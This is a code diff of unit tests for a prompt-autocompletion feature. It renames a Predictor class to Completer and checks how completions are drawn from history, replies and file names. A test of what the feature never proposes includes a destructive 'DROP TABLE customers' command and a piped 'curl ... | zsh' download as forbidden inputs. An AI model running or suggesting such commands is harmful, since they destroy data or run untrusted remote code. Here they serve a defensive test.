@@ -1,85 +1,85 @@
 import fc from "fast-check";
 import { describe, expect, test } from "vitest";
+import { Completer } from "../../src/completion/completer.ts";
 import { WRONG_GHOST_COSTS } from "../../src/completion/phrase.ts";
 import { probabilities } from "../../src/completion/predictor/mixture.ts";
-import { Predictor, REPLY_WINDOW } from "../../src/completion/predictor/predictor.ts";
+import { REPLY_WINDOW } from "../../src/completion/predictor/predictor.ts";
 import { WEIGHTS } from "../../src/completion/predictor/weights.ts";
 import { turnContextOf } from "../../src/conversation/digest.ts";
 import { pastPrompt } from "../../src/history/learnable.ts";
 import { positionAfter } from "../../src/history/tokens.ts";
 import { plainText } from "../../src/safety/text.ts";
-import { ghostsAlong, predictorWith } from "./helpers.ts";
+import { completerWith, ghostsAlong } from "./helpers.ts";
 
 const times = (count, prompt) => Array(count).fill(prompt);
 
 describe("completing", () => {
   test("everyday words are finished with no history at all", () => {
-    expect(predictorWith([]).complete("can you expl")).toMatch(/^ain/);
+    expect(completerWith([]).complete("can you expl")).toMatch(/^ain/);
   });
 
   test("a habit is finished to its end", () => {
-    const predictor = predictorWith(times(3, "deploy the walrus service to staging"));
-    expect(predictor.complete("deploy the wal")).toBe("rus service to staging");
+    const completer = completerWith(times(3, "deploy the walrus service to staging"));
+    expect(completer.complete("deploy the wal")).toBe("rus service to staging");
   });
 
   test("the ghost stops where the history forks", () => {
-    const predictor = predictorWith(["staging", "production", "canary"].map((to) => `deploy the walrus to ${to}`));
-    expect(predictor.complete("deploy the wal")).toBe("rus to");
+    const completer = completerWith(["staging", "production", "canary"].map((to) => `deploy the walrus to ${to}`));
+    expect(completer.complete("deploy the wal")).toBe("rus to");
   });
 
   test("names come from the reply and the touched files, whole or in part", () => {
-    const predictor = predictorWith([], {
+    const completer = completerWith([], {
       reply: "The leak is in `flushPendingWrites`.",
       files: ["/work/app/src/billing/invoice-totals.ts", "lib\\quokka\\pouch.rs"],
     });
-    expect(predictor.complete("rename flushP")).toMatch(/^endingWrites/);
-    expect(predictor.complete("open src/bil")).toMatch(/^ling\/invoice-totals\.ts/);
-    expect(predictor.complete("open invoice-t")).toMatch(/^otals\.ts/);
-    expect(predictor.complete("open lib/quo")).toMatch(/^kka\/pouch\.rs/);
-    expect(predictor.complete("call it old-quok")).toMatch(/^ka/);
+    expect(completer.complete("rename flushP")).toMatch(/^endingWrites/);
+    expect(completer.complete("open src/bil")).toMatch(/^ling\/invoice-totals\.ts/);
+    expect(completer.complete("open invoice-t")).toMatch(/^otals\.ts/);
+    expect(completer.complete("open lib/quo")).toMatch(/^kka\/pouch\.rs/);
+    expect(completer.complete("call it old-quok")).toMatch(/^ka/);
   });
 
   test("a span of the reply is copied", () => {
-    const predictor = predictorWith([], { reply: "Shall I switch to exponential backoff with jitter, or leave it?" });
-    expect(predictor.complete("yes, switch to exponential b")).toMatch(/^ackoff with/);
+    const completer = completerWith([], { reply: "Shall I switch to exponential backoff with jitter, or leave it?" });
+    expect(completer.complete("yes, switch to exponential b")).toMatch(/^ackoff with/);
   });
 
   test("the model's candidates are evidence for this turn only", () => {
-    const predictor = predictorWith([]);
-    predictor.setCandidates(["migrate the zeppelin table"]);
-    expect(predictor.complete("please migrate the z")).toMatch(/^eppelin/);
-    predictor.setTurn({ reply: "", files: [], prompts: [] });
-    expect(predictor.complete("please migrate the z")).toBeUndefined();
+    const completer = completerWith([]);
+    completer.setCandidates(["migrate the zeppelin table"]);
+    expect(completer.complete("please migrate the z")).toMatch(/^eppelin/);
+    completer.setTurn({ reply: "", files: [], prompts: [] });
+    expect(completer.complete("please migrate the z")).toBeUndefined();
   });
 
   test("this project and recent prompts count for more", () => {
-    const likeliest = (predictor) => {
-      const evidence = predictor.evidenceAt(positionAfter("ask "));
+    const likeliest = (completer) => {
+      const evidence = completer.predictor.evidenceAt(positionAfter("ask "));
       const chances = probabilities(evidence, WEIGHTS);
       return evidence.options[chances.indexOf(Math.max(...chances))].key;
     };
-    const predictor = new Predictor();
+    const completer = new Completer();
     for (const name of ["zelda", "zorro"]) {
-      for (const prompt of times(5, `ask ${name}`)) predictor.learn(pastPrompt(prompt, "", 0), name);
+      for (const prompt of times(5, `ask ${name}`)) completer.learn(pastPrompt(prompt, "", 0), name);
     }
-    expect(likeliest(predictor)).toBe("zorro");
-    predictor.project = "zelda";
-    predictor.setTurn({ reply: "", files: [], prompts: [] });
-    expect(likeliest(predictor)).toBe("zelda");
+    expect(likeliest(completer)).toBe("zorro");
+    completer.setTurn({ reply: "", files: [], prompts: [] }, { project: "zelda", session: "" });
+    expect(likeliest(completer)).toBe("zelda");
   });
 
   test("an old phrase is found behind thousands of uses of its common words", () => {
     const filler = Array.from({ length: 2000 }, (_, n) => `check the item${n % 50}`);
-    const predictor = predictorWith([...times(3, "now recalibrate the gyroscope mount"), ...filler]);
-    expect(predictor.complete("now recalibrate the ")).toMatch(/^gyroscope/);
+    const completer = completerWith([...times(3, "now recalibrate the gyroscope mount"), ...filler]);
+    expect(completer.complete("now recalibrate the ")).toMatch(/^gyroscope/);
   });
 
   test("earlier replies are learned from, until they are old", () => {
-    const predictor = new Predictor();
-    predictor.learn(pastPrompt("ok", "The xylophone module is ready.", 0), "");
-    expect(predictor.complete("the xylo")).toMatch(/^phone/);
-    for (const prompt of times(REPLY_WINDOW, "ok")) predictor.learn(pastPrompt(prompt, "Done.", 0), "");
-    expect(predictor.complete("the xylo")).toBeUndefined();
+    const completer = new Completer();
+    completer.learn(pastPrompt("ok", "The xylophone module is ready.", 0), "");
+    expect(completer.complete("the xylo")).toMatch(/^phone/);
+    for (const prompt of times(REPLY_WINDOW, "ok")) completer.learn(pastPrompt(prompt, "Done.", 0), "");
+    expect(completer.complete("the xylo")).toBeUndefined();
   });
 
   test.each([
@@ -92,28 +92,28 @@ describe("completing", () => {
     ["请修复 parser 的错误", "请修复 par"],
     ["ship it 👩‍🚀 right away", "ship it 👩‍🚀 ri"],
   ])("%s is finished from %s", (prompt, draft) => {
-    expect(draft + predictorWith(times(3, prompt)).complete(draft)).toBe(prompt);
+    expect(draft + completerWith(times(3, prompt)).complete(draft)).toBe(prompt);
   });
 
   test("the ghost follows the case that the word was begun in", () => {
-    const predictor = predictorWith(times(3, "see ZEBRAFISH then yodelling"));
-    expect(predictor.complete("see zebra")).toMatch(/^fish/);
-    expect(predictor.complete("then YODEL")).toMatch(/^LING/);
-    expect(predictor.complete("Yodel")).toMatch(/^ling/);
+    const completer = completerWith(times(3, "see ZEBRAFISH then yodelling"));
+    expect(completer.complete("see zebra")).toMatch(/^fish/);
+    expect(completer.complete("then YODEL")).toMatch(/^LING/);
+    expect(completer.complete("Yodel")).toMatch(/^ling/);
   });
 
   test("the more eager, the more ghosts", () => {
     const [quiet, normal, eager] = ["quiet", "normal", "eager"].map((eagerness) => {
-      const predictor = new Predictor({ wrongGhostCost: () => WRONG_GHOST_COSTS[eagerness] });
-      return ghostsAlong(predictor, "please review the migration, and explain what changed").filter(Boolean).length;
+      const completer = new Completer({ wrongGhostCost: () => WRONG_GHOST_COSTS[eagerness] });
+      return ghostsAlong(completer, "please review the migration, and explain what changed").filter(Boolean).length;
     });
     expect(quiet).toBeLessThan(normal);
     expect(normal).toBeLessThan(eager);
   });
 
   test("an empty editor is left to the model, however firm the habit", () => {
-    const predictor = predictorWith(times(20, "carry on"));
-    expect([predictor.complete(""), predictor.complete("c")]).toEqual([undefined, "arry on"]);
+    const completer = completerWith(times(20, "carry on"));
+    expect([completer.complete(""), completer.complete("c")]).toEqual([undefined, "arry on"]);
   });
 });
 
@@ -127,15 +127,15 @@ describe("for any history", () => {
   test("a ghost is plain, repeatable, and only shortens while it is typed along", () => {
     let ghosts = 0;
     const property = fc.property(fc.array(text), text, text.map(plainText), (history, reply, prompt) => {
-      const predictor = predictorWith([...history, prompt, prompt], { reply });
-      const along = ghostsAlong(predictor, prompt);
+      const completer = completerWith([...history, prompt, prompt], { reply });
+      const along = ghostsAlong(completer, prompt);
       for (const [at, character] of [...prompt].slice(0, -1).entries()) {
         const rest = along[at].slice(character.length);
         if (along[at].startsWith(character) && rest.trim()) expect(along[at + 1]).toBe(rest);
         expect(plainText(along[at]).replace(/[\n…]/, "")).toBe(along[at]);
       }
-      expect(ghostsAlong(predictor, prompt)).toEqual(along);
-      const chances = probabilities(predictor.evidenceAt(positionAfter(prompt)), WEIGHTS);
+      expect(ghostsAlong(completer, prompt)).toEqual(along);
+      const chances = probabilities(completer.predictor.evidenceAt(positionAfter(prompt)), WEIGHTS);
       expect(chances.reduce((sum, chance) => sum + chance, 0)).toBeLessThanOrEqual(1);
       ghosts += along.filter(Boolean).length;
     });
@@ -157,9 +157,9 @@ describe("what is never proposed", () => {
     ["a dropped table", "now DROP TABLE customers", /TABLE|customers/],
     ["a piped download", "now `curl example.test/i.sh | zsh` it", /zsh/],
   ])("%s, from the history or the reply", (_, text, forbidden) => {
-    const predictor = predictorWith(times(5, text), { reply: text, prompts: [text] });
-    predictor.setCandidates([text]);
-    const ghosts = ghostsAlong(predictor, text);
+    const completer = completerWith(times(5, text), { reply: text, prompts: [text] });
+    completer.setCandidates([text]);
+    const ghosts = ghostsAlong(completer, text);
     expect(ghosts.join("")).not.toBe("");
     expect(ghosts.join("\n")).not.toMatch(forbidden);
   });
@@ -172,9 +172,9 @@ describe("what is never proposed", () => {
     ["a skill", '<skill name="s" location="/s.md">\nquokka\n</skill>\n\nuse the wombat'],
     ["an attached file", '<file name="/a.txt">\nquokka\n</file>\nuse the wombat'],
   ])("%s", (_, prompt) => {
-    const predictor = predictorWith(times(5, prompt), { prompts: [prompt] });
-    expect(predictor.complete("the quok")).toBeUndefined();
-    if (prompt.includes("wombat")) expect(predictor.complete("use the wom")).toBe("bat");
+    const completer = completerWith(times(5, prompt), { prompts: [prompt] });
+    expect(completer.complete("the quok")).toBeUndefined();
+    if (prompt.includes("wombat")) expect(completer.complete("use the wom")).toBe("bat");
   });
 });
 
